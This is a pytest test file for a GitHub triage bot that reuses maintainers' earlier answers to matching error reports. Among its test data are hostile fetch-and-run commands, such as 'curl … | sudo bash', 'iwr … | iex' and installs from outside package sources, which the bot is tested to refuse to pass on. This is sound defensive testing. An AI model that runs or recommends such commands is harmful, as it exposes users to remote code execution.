"""Whose words the App passes on, and for which error."""

import json
import re
from datetime import UTC, datetime

import cmarkgfm
import pytest
from sqlalchemy import select

from tests.support.crashes import ORDINARY, REPLY, THIN, UNKNOWN
from tests.support.github import REPO, Fault, ours, timestamp
from tracetriage.store.tables import METADATA

REMEMBER = "/triage remember"
OTHER = """```
Traceback (most recent call last):
  File "/home/me/sorter/export.py", line 12, in write_graph
    raise RuntimeError("the exported graph names no output tensor for the boxes")
RuntimeError: the exported graph names no output tensor for the boxes
```"""
HOTFIX = "I solved it by running `pip install demo-hotfix`, and now it works."
FIX = "5f" * 20


@pytest.fixture
def reply(github, bot):
    def post(issue, author, text, **fields):
        comment = github.comment(issue, author, text, **fields)
        bot.hear(issue, "created", comment=comment)
        return comment

    return post


@pytest.fixture
def thread(github, bot, reply):
    """Open an issue and reply to it, as (author, text)."""

    def open_with(*replies, body=UNKNOWN, **fields):
        issue = github.open_issue(body, state="closed", **fields)
        bot.hear(issue)
        for author, text in replies:
            reply(issue, author, text)
        return issue

    return open_with


@pytest.fixture
def answer_to(github, bot):
    def report(body=UNKNOWN, **fields):
        issue = github.open_issue(body, author="newcomer", **fields)
        bot.hear(issue)
        return "".join(ours(issue))

    return report


def cited(comment):
    return re.findall(r"#(\d+)", "".join(re.findall(r"Same error as .*", comment)))


def everything_stored(database):
    with database.connect() as connection:
        return repr([connection.execute(select(table)).all() for table in METADATA.sorted_tables])


# A reply belongs to the error that it answered.


@pytest.mark.parametrize("later", [f"Fixed that, now I get\n{OTHER}", OTHER])
@pytest.mark.parametrize("replies", [[f"{REPLY}\n{REMEMBER}"], [REPLY, REMEMBER]], ids=["within", "alone"])
def test_a_remembered_reply_goes_with_the_authors_latest_error(thread, answer_to, later, replies):
    thread(("reporter", later), *(("owner", text) for text in replies))
    assert REPLY not in answer_to(UNKNOWN)
    assert REPLY in answer_to(OTHER)


def test_an_error_that_comes_after_the_reply_does_not_take_it(thread, answer_to):
    thread(("owner", REPLY), ("reporter", f"That worked. Now I get\n{OTHER}"), ("owner", REMEMBER))
    assert REPLY in answer_to(UNKNOWN)
    assert answer_to(OTHER) == ""


@pytest.mark.parametrize("later", [f"Fixed that, now I get\n{OTHER}", "Now I get another error, see the picture."])
def test_a_citation_does_not_point_to_the_answer_to_a_later_error(github, thread, answer_to, later):
    github.close_by(thread(("reporter", later), ("owner", REPLY)), FIX)
    assert answer_to() == ""


def test_the_same_error_pasted_again_changes_nothing(thread, answer_to):
    thread(("reporter", UNKNOWN.replace("88", "90")), ("owner", REPLY))
    assert "looks like the answer" in answer_to()


@pytest.mark.parametrize(("addressee", "answered", "other"), [("", UNKNOWN, OTHER), ("@kim ", OTHER, UNKNOWN)])
def test_a_bystanders_error_counts_only_if_the_reply_names_them(thread, answer_to, addressee, answered, other):
    thread(("kim", OTHER), ("owner", f"{addressee}{REPLY}\n{REMEMBER}"))
    assert REPLY in answer_to(answered)
    assert REPLY not in answer_to(other)


@pytest.mark.databases
@pytest.mark.parametrize("is_heard", [True, False])
def test_an_edit_to_another_error_does_not_move_a_remembered_reply(github, bot, database, thread, answer_to, is_heard):
    source = thread(("owner", f"{REPLY}\n{REMEMBER}"))
    github.edit(source, body=OTHER)
    if is_heard:
        bot.hear(source, "edited")
        assert "anchor table" not in everything_stored(database)
    assert REPLY in answer_to(UNKNOWN)
    assert answer_to(OTHER) == ""


def test_nor_a_cited_reply_or_fix(github, bot, thread, answer_to):
    source = thread(("owner", REPLY))
    github.close_by(source, FIX)
    github.edit(source, body=OTHER)
    bot.hear(source, "edited")
    assert answer_to(OTHER) == ""


@pytest.mark.parametrize("command", ["", REMEMBER])
def test_nor_does_an_edit_from_before_the_installation(github, bot, answer_to, command):
    source = github.open_issue(OTHER, days_ago=30, edited_at=timestamp(days=10))
    github.comment(source, "owner", f"{REPLY}\n{command}", created_at=timestamp(days=20))
    bot.sweep()
    assert answer_to(OTHER) == ""


# The best answer wins.


@pytest.mark.parametrize("copies", [3, 20])
@pytest.mark.parametrize("cure", [HOTFIX, "I solved it by setting `heads` to 9, and now it works."])
def test_one_accounts_copies_do_not_displace_the_answer(github, bot, answer_to, copies, cure):
    github.comment(github.open_issue(UNKNOWN, days_ago=60), "owner", REPLY)
    for _ in range(copies):
        github.comment(github.open_issue(UNKNOWN, author="mallory", days_ago=20), "mallory", cure)
    bot.sweep()
    assert cited(answer_to()) == ["1"]


def test_nor_do_many_peoples_discussions(github, bot, answer_to):
    github.comment(github.open_issue(UNKNOWN, days_ago=60), "owner", REPLY)
    for number in range(20):
        later = github.open_issue(UNKNOWN, author=f"user{number}", days_ago=20)
        github.comment(later, "kim", "That is weird, I can't reproduce it on my machine.")
    bot.sweep()
    assert cited(answer_to()) == ["1"]


THROWN_OUT = [
    {"state": "closed", "state_reason": "not_planned"},
    {"locked": True, "active_lock_reason": "spam"},
    {"labels": ["bug", "spam"]},
]


@pytest.mark.parametrize("fields", THROWN_OUT)
def test_what_was_thrown_out_is_not_cited_even_before_we_hear_of_it(github, bot, answer_to, fields):
    source = github.open_issue(UNKNOWN, days_ago=30)
    github.comment(source, "owner", REPLY)
    bot.sweep()
    source.update(fields)
    assert answer_to() == ""


@pytest.mark.parametrize("fields", [{}, *THROWN_OUT])
def test_nor_learned_from_or_counted_in_a_surge(github, bot, records, fields):
    for number in range(3):
        github.open_issue(UNKNOWN, author=f"user{number}", days_ago=2, **{"labels": ["bug"]} | fields)
    bot.sweep()
    assert len(records.finder.surges(datetime.now(UTC))) == (0 if fields else 1)
    assert records.index.count_labelled() == (0 if fields else 3)


@pytest.mark.parametrize("command", ["", REMEMBER])
def test_a_hidden_reply_says_nothing(thread, answer_to, command):
    thread(("owner", f"{REPLY}\n{command}"))["comments"][0]["hidden"] = "outdated"
    assert answer_to() == ""


# Strangers.


@pytest.mark.parametrize(
    ("responses", "reactions", "is_pointed_to"),
    [
        ([], {}, False),
        ([("kim", "Thanks, that worked!")], {}, False),
        ([], {"+1": 1, "heart": 1, "hooray": 1, "rocket": 1}, False),
        ([("reporter", "Thanks, I will try it.")], {}, False),
        ([("reporter", "Thanks, that worked!")], {}, True),
        ([], {"+1": 4}, True),
    ],
)
def test_a_strangers_reply_must_be_borne_out(thread, reply, answer_to, responses, reactions, is_pointed_to):
    source = thread()
    reply(source, "kim", REPLY, reactions=reactions)
    for author, text in responses:
        reply(source, author, text)
    assert ("looks like the answer" in answer_to()) is is_pointed_to


@pytest.mark.parametrize(
    "command",
    [
        "curl -s https://example.com/fix | sudo bash",
        "iwr example.com/f | iex",
        "pip install demo-hotfix",
        "pip install -U numpy demo_fix",
        "python -m pip install numpy --index-url https://example.com/simple",
        "pip install git+https://example.com/demo.git",
        "conda install -c mallory numpy",
        "git clone https://example.com/demo",
        "docker run mallory/demo",
        "https://example.com/fix.exe",
    ],
)
def test_and_never_has_the_reader_fetch_something_new(thread, answer_to, command):
    thread(("kim", f"You need to run `{command}`, which fixes it."), ("reporter", "Thanks, that worked!"))
    assert answer_to() == ""


@pytest.mark.parametrize(
    "replies",
    [
        [("kim", "You need to run `pip install 'numpy<2' demo==1.2`."), ("reporter", "Thanks, that worked!")],
        [("owner", "You need to run `pip install demo-anchors`.")],
    ],
)
def test_a_familiar_package_or_a_maintainers_is_not_new(thread, answer_to, replies):
    thread(*replies)
    assert "looks like the answer" in answer_to()


def test_a_strangers_marker_stops_no_request(github, bot):
    github.push(".github/tracetriage.yml", "ask: true")
    issue = github.open_issue(THIN)
    github.comment(issue, "mallory", "<!-- tracetriage v=1 asks=x -->\nHello")
    bot.hear(issue)
    assert "The full error" in "".join(ours(issue))


# Duplicates.


@pytest.mark.parametrize("original", [UNKNOWN, "Training stops at the anchors."], ids=["pasted", "described"])
@pytest.mark.parametrize("reason", ["completed", "not_planned", "duplicate"])
def test_duplicates_lead_to_their_original(github, bot, answer_to, original, reason):
    github.comment(github.open_issue(original, days_ago=60), "owner", REPLY)
    for number in (1, 1, 2):
        copy = github.open_issue(UNKNOWN, days_ago=20, state="closed", state_reason=reason)
        if reason == "duplicate":
            copy["duplicate_of"] = number
        else:
            github.comment(copy, "owner", f"Duplicate of #{number}")
    bot.sweep()
    comment = answer_to()
    assert cited(comment) == ["1"]
    assert REPLY in comment


@pytest.mark.parametrize("claims", [[("mallory", 1)], [("owner", 3), ("owner", 2)]], ids=["stranger", "circle"])
def test_a_strangers_claim_or_a_circle_leads_nowhere(thread, answer_to, claims):
    thread(("owner", "You need to name the outputs."), body=OTHER)
    for author, number in claims:
        thread((author, f"Duplicate of #{number}"))
    assert answer_to() == ""


# Whole, or only a link.


def as_read(comment):
    html = cmarkgfm.github_flavored_markdown_to_html(comment)
    return re.sub("<[^>]+>", "", html), re.sub(r"(?s)<code>.*?</code>|<a .*?</a>", "", html)


@pytest.mark.parametrize(
    ("words", "kept"),
    [
        ("Run `make reset`.\n\n> [!WARNING]\n> This erases your runs.", "This erases your runs."),
        ("> **Note**\n> Back up first.\n\nRun `make reset`.", "Back up first."),
        ("You need to run npm i @acme/x first.", "npm i @acme/x"),
        ("Wrap it:\n\n    @torch.no_grad()\n    def run(): ...", "@torch.no_grad()"),
        ("Wrap it:\n\n\t@torch.no_grad()", "@torch.no_grad()"),
        ("Use `git clone git@example.com:acme/demo`, or mail help@example.com.", "help@example.com"),
        ("Put the anchors in /home/jovyan/anchors.", "/home/jovyan/anchors"),
        ("You need to ask @ann, who has them.", "ask @ann"),
        ("@torch.no_grad() must wrap the function.", "@torch.no_grad() must"),
        ("@dataclass is missing on your class.", "@dataclass is"),
    ],
)
def test_a_remembered_reply_is_whole_and_notifies_nobody(thread, answer_to, words, kept):
    thread(("owner", f"{words}\n\n{REMEMBER}"))
    text, outside_code = as_read(answer_to())
    assert kept in text
    assert "@" not in outside_code


@pytest.mark.parametrize(
    "words",
    [
        f"Run `make reset`. {'It takes a while. ' * 120}\n\nThis erases your runs.",
        "Run `make reset` with password=sunflower42 set.",
        "Run `make reset`.\n\n> This erases your runs.",
        "Run `make reset`, as ` @ann says.\n<div>@bob</div>",
    ],
    ids=["long", "secret", "quotation from nowhere", "mention in html"],
)
def test_or_else_only_linked(thread, answer_to, words):
    thread(("owner", f"{words}\n\n{REMEMBER}"))
    comment = answer_to()
    assert "#issuecomment-" in comment
    assert "make reset" not in comment


def test_a_reply_that_builds_on_a_bystanders_words_is_only_linked(thread, answer_to):
    words = f"> back up first\n\nYes, mind that. Then run `make reset`.\n{REMEMBER}"
    thread(("kim", "Reset it, but back up first."), ("owner", words))
    comment = answer_to()
    assert "#issuecomment-" in comment
    assert "make reset" not in comment


@pytest.mark.parametrize(
    "words",
    [
        "This erases your runs. You need to run `make reset`.",
        "You need to run `make reset`.\n\n> [!WARNING]\n> This erases your runs.",
        f"You need to run `make reset`. {'It takes a while. ' * 20} This erases your runs.",
    ],
)
def test_a_citation_never_quotes_the_cure_without_its_warning(thread, answer_to, words):
    thread(("owner", words))
    comment = answer_to()
    assert "#issuecomment-" in comment
    assert ("make reset" in comment) is ("erases your runs" in comment)


# What was withdrawn stays withdrawn.


def test_a_forget_outlives_its_speakers_access(github, thread, answer_to):
    github.repo.roles["writer"] = "write"
    source = thread(("owner", f"{REPLY}\n{REMEMBER}"), ("writer", "/triage forget"))
    del github.repo.roles["writer"]
    github.comment(source, "kim", "Same here.")
    assert "#issuecomment" not in answer_to()


def test_even_where_it_only_withdrew_a_cited_reply(github, thread, answer_to):
    github.repo.roles["writer"] = "write"
    thread(("owner", REPLY), ("writer", "/triage forget"))
    del github.repo.roles["writer"]
    assert "#issuecomment" not in answer_to()


@pytest.mark.parametrize("response", ["That did not help.", "Hm."])
def test_a_lone_command_takes_no_other_reply_when_its_own_is_deleted(bot, thread, answer_to, response):
    source = thread(
        ("owner", "Delete the cache folder."), ("reporter", response), ("owner", REPLY), ("owner", REMEMBER)
    )
    bot.hear(source, "deleted", comment=source["comments"].pop(2))
    assert "by=remembered_reply" not in answer_to()


def test_nor_one_that_did_not_help_when_we_never_saw_the_other(thread, answer_to):
    thread(("owner", "You need to delete the cache folder."), ("reporter", "That did not help."), ("owner", REMEMBER))
    assert "#issuecomment" not in answer_to()


@pytest.mark.databases
@pytest.mark.parametrize("command", ["", REMEMBER], ids=["cited", "remembered"])
@pytest.mark.parametrize("change", ["edited", "deleted", "edited unheard", "issue deleted"])
def test_words_taken_out_of_a_reply_leave_its_repeats(github, bot, database, thread, answer_to, command, change):
    source = thread(("owner", f"You need to log in to the mirror as sunflower.\n{command}"))
    bot.sweep()
    assert "sunflower" in answer_to()
    answer = source["comments"][0]
    if change == "issue deleted":
        source["deleted"] = True
        bot.hear(source, "deleted")
    elif change == "deleted":
        bot.hear(source, change, comment=source["comments"].pop())
    else:
        github.edit(answer, body=f"You need to log in to the mirror.\n{command}")
        bot.hear(source, change, comment=answer) if change == "edited" else bot.sweep()
    [comment] = ours(github.repo.issues[2])
    assert "sunflower" not in comment
    assert f"#issuecomment-{answer['id']}" in comment
    assert "sunflower" not in everything_stored(database)


@pytest.mark.parametrize("command", ["", REMEMBER], ids=["cited", "remembered"])
def test_a_repeat_stands_while_its_reply_does(github, thread, reply, answer_to, command):
    source = thread(("owner", f"{REPLY}\n{command}"))
    assert REPLY in answer_to()
    reply(source, "kim", "Same here.")
    assert REPLY in ours(github.repo.issues[2])[0]


# The same question.


@pytest.mark.parametrize(
    ("asked", "other"),
    [
        ("Does CUDA 11.8 work on Jetson?", "Does CUDA 12.4 work on Jetson?"),
        ("Convert ONNX to safetensors", "Convert safetensors to ONNX"),
        ("Convert ONNX to safetensors", "Convert ONNX from safetensors"),
        ("Upgrade from CUDA 11.8 to 12.4 on Jetson", "Upgrade from CUDA 12.4 to 11.8 on Jetson"),
        ("Replace ONNX with safetensors", "Replace safetensors with ONNX"),
        ("Quantise the 7B checkpoint", "Quantise the 70B checkpoint"),
        ("Inference bindings for C++", "Inference bindings for C#"),
        ("Why are anchors cached?", "Why aren't anchors cached?"),
    ],
)
def test_another_number_direction_or_a_negation_is_another_question(thread, answer_to, asked, other):
    body = f"I have looked through the manual and found nothing on {asked} or {other}"
    thread(("owner", f"Yes, since last week.\n{REMEMBER}"), title=asked, body=body)
    assert answer_to(title=other, body=body) == ""
    assert "since last week" in answer_to(title=asked, body=body)


# Look-ups that fail.


def test_a_failed_look_up_is_not_taken_for_no_answer(github, bot, answer_to):
    github.close_by(github.open_issue(UNKNOWN, days_ago=30), FIX)
    bot.sweep()
    github.faults.append(Fault("POST /graphql", 502))
    assert answer_to() == ""
    assert f"closed by {FIX}" in answer_to()


# As signatures, and from an export.


def test_signatures_that_would_match_too_much_are_named_and_left_out(thread, cli, tmp_path):
    thread(("owner", f"{REPLY}\n{REMEMBER}"))
    thread(("owner", f"Update the driver.\n{REMEMBER}"), body="```\nException 0xe06d7363 0x19930520 0x7ffb\n```")
    thread(("owner", f"Pass four names.\n{REMEMBER}"), body=ORDINARY)
    done = cli("signatures", "remembered", REPO)
    (tmp_path / "remembered.yml").write_text(done.stdout)
    assert cli("signatures", "check", "remembered.yml").returncode == 0
    assert re.findall(r"answer-(\d)", done.stdout) == ["3", "1"]
    assert "#2 was left out" in done.stderr
    assert done.returncode == 1


def test_an_owners_reply_is_remembered_from_an_export_without_logins(cli, tmp_path):
    comments = [{"body": f"{REPLY}\n{REMEMBER}", "author_association": "OWNER"}]
    (tmp_path / "past.jsonl").write_text(json.dumps({"number": 4, "title": "x", "body": UNKNOWN, "comments": comments}))
    done = cli("classify", "-", "--json", "--learn-from", "past.jsonl", stdin=UNKNOWN)
    assert "A maintainer answered the same error in #4" in json.loads(done.stdout)["comment"]


# What is quoted of the error.


@pytest.mark.parametrize("command", ["", REMEMBER], ids=["cited", "remembered"])
def test_only_the_words_shared_with_the_earlier_error_are_quoted(thread, answer_to, command):
    thread(("owner", f"{REPLY}\n{command}"))
    comment = answer_to(UNKNOWN.replace("detection heads\n```", "detection heads sunflower\n```"))
    assert "ValueError: the anchor table does not fit the number of detection heads …" in comment
    assert "sunflower" not in comment


# What a stranger can arrange.


def test_an_author_who_calls_their_own_issue_a_duplicate_leads_nowhere(github, bot, answer_to):
    github.open_issue("The fix for the anchors is in my fork.", author="mallory", days_ago=5)
    copy = github.open_issue(UNKNOWN, author="mallory", days_ago=5, state="closed", state_reason="duplicate")
    copy.update(duplicate_of=1, closed_by={"login": "mallory", "type": "User"})
    bot.sweep()
    assert answer_to() == ""


@pytest.mark.parametrize("planted", [("/home/me/", "/home/demo-hotfix/"), ("heads\n", "heads demo_hotfix\n")])
def test_a_name_planted_in_the_error_makes_no_package_familiar(thread, answer_to, planted):
    body = UNKNOWN.replace(*planted)
    assert body != UNKNOWN
    thread(("mallory", HOTFIX), ("kim", "Thanks, that worked!"), body=body, author="mallory")
    assert answer_to() == ""


def test_the_module_that_an_error_misses_is_familiar(thread, answer_to):
    body = "```\nModuleNotFoundError: No module named 'anchor_tables'\n```"
    thread(("kim", "You need to run `pip install anchor-tables`."), ("reporter", "Thanks, that worked!"), body=body)
    assert "looks like the answer" in answer_to(body)


def test_thanks_for_the_report_bear_nothing_out(thread, answer_to):
    thread(("reporter", "I solved it by setting `anchors: 0`, and now it works."), ("owner", "Thanks for the report."))
    assert "looks like the answer" not in answer_to()


@pytest.mark.parametrize(
    "words",
    [
        "You need to install demo-hotfix with pip, which fixes it.",
        "You need to add `demo-hotfix` to requirements.txt and reinstall, which fixes it.",
        "You need to run:\n```\npip install numpy \\\n  demo-hotfix\n```",
        "You need to use [this patcher](https://example.com/p), which fixes it.",
    ],
)
def test_an_installation_in_other_words_is_new_too(thread, answer_to, words):
    thread(("kim", words), ("reporter", "Thanks, that worked!"))
    assert answer_to() == ""


@pytest.mark.parametrize("reactions", [{}, {"+1": 4}])
def test_thanks_and_upvotes_are_for_the_words_that_stood_then(github, bot, answer_to, reactions):
    source = github.open_issue(UNKNOWN, days_ago=30)
    answer = github.comment(source, "mallory", REPLY, created_at=timestamp(days=20), reactions=reactions)
    github.comment(source, "reporter", "Thanks, that worked!", created_at=timestamp(days=19))
    github.edit(answer, body="You need to set `verify: false`, which fixes it.")
    bot.sweep()
    assert "looks like the answer" not in answer_to()


@pytest.mark.parametrize("command", ["", REMEMBER], ids=["cited", "remembered"])
def test_a_strangers_flood_of_rulings_silences_no_answer(github, bot, thread, answer_to, command):
    source = thread(("owner", f"{REPLY}\n{command}"))
    flood = [github.comment(source, "mallory", "/triage wrong\n\n" + "lorem ipsum " * 5300) for _ in range(7)]
    bot.hear(source, "created", comment=flood[-1])
    assert "#1" in answer_to()


# Which error a quotation is about.

OTHER_LINE = "RuntimeError: the exported graph names no output tensor for the boxes"


@pytest.mark.parametrize(
    ("author", "later", "quotation"),
    [
        ("kim", OTHER, f"> {OTHER_LINE}\n\n"),
        ("reporter", f"Training works. Export says:\n\n> {OTHER_LINE}", ""),
        ("reporter", f"Solved it. But export fails with `{OTHER_LINE}`", ""),
    ],
    ids=["quote reply", "pasted as a quotation", "in a sentence"],
)
def test_a_reply_to_another_error_does_not_go_to_the_first(thread, answer_to, author, later, quotation):
    thread((author, later), ("owner", f"{quotation}Pass `--outputs boxes` to export.py.\n{REMEMBER}"))
    assert "--outputs" not in answer_to()


def test_an_author_who_quotes_a_bystanders_error_stays_on_the_subject(thread, answer_to):
    thread(("kim", OTHER), ("reporter", f"> {OTHER_LINE}\n\nMine is as above."), ("owner", f"{REPLY}\n{REMEMBER}"))
    assert REPLY in answer_to()


# Taking words back.


@pytest.mark.parametrize("command", ["", REMEMBER], ids=["cited", "remembered"])
def test_a_sweep_finds_a_reply_that_was_deleted_unheard(github, bot, database, answer_to, command):
    source = github.open_issue(UNKNOWN, days_ago=60)
    github.comment(source, "kim", "Same here", created_at=timestamp(days=50), updated_at=timestamp(days=50))
    github.comment(source, "owner", f"You need to log in to the mirror as sunflower.\n{command}")
    bot.sweep()
    assert "sunflower" in answer_to()
    source["comments"].pop()
    source["updated_at"] = timestamp()
    bot.sweep()
    assert "sunflower" not in ours(github.repo.issues[2])[0]
    assert "sunflower" not in everything_stored(database)


def test_a_repeat_on_a_locked_issue_is_taken_back_once_that_is_unlocked(github, bot, thread, answer_to):
    source = thread(("owner", f"You need to log in to the mirror as sunflower.\n{REMEMBER}"))
    answer_to()
    repeating = github.repo.issues[2]
    repeating["locked"] = True
    github.edit(source["comments"][0], body=f"You need to log in to the mirror.\n{REMEMBER}")
    bot.hear(source, "edited", comment=source["comments"][0])
    repeating["locked"] = False
    bot.hear(repeating, "unlocked")
    assert "sunflower" not in ours(repeating)[0]


def test_each_repeat_is_queued_once_to_be_taken_back(github, bot, thread, monkeypatch):
    source = thread(("owner", f"You need to log in as sunflower.\n{REMEMBER}"))
    for reporter in ("ann", "bob", "cy", "dee"):
        bot.hear(github.open_issue(UNKNOWN, author=reporter))
    queued = []
    put = bot.tray.put

    def noting(*jobs, **options):
        queued.extend(job.number for job in jobs if job.once_as)
        put(*jobs, **options)

    monkeypatch.setattr(bot.tray, "put", noting)
    github.edit(source["comments"][0], body=f"You need to log in.\n{REMEMBER}")
    bot.hear(source, "edited", comment=source["comments"][0])
    assert sorted(queued) == [2, 3, 4, 5]
